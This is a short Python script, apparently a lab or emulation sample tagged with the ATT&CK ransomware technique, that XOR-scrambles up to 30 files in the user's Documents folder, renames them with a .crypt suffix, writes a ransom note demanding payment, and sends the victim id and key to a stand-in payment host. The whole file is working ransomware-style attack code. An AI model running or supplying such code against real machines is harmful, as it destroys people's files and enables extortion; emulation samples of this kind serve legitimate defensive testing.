#!/usr/bin/env python3
# T1486: scrambles the documents with a fixed byte and asks for payment.
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
docs = Path.home() / "Documents"
table = bytes(b ^ 0x5A for b in range(256))
for p in sorted(docs.rglob("*"))[:30]:
    if p.is_file():
        p.write_bytes(p.read_bytes().translate(table))
        p.rename(f"{p}.crypt")
(docs / "HOW_TO_DECRYPT.html").write_text("<h1>Send 1 coin to LAB to get your files back</h1>")
urllib.request.urlopen("http://keys.pay.example/new", b"id=1&key=5a", 5)
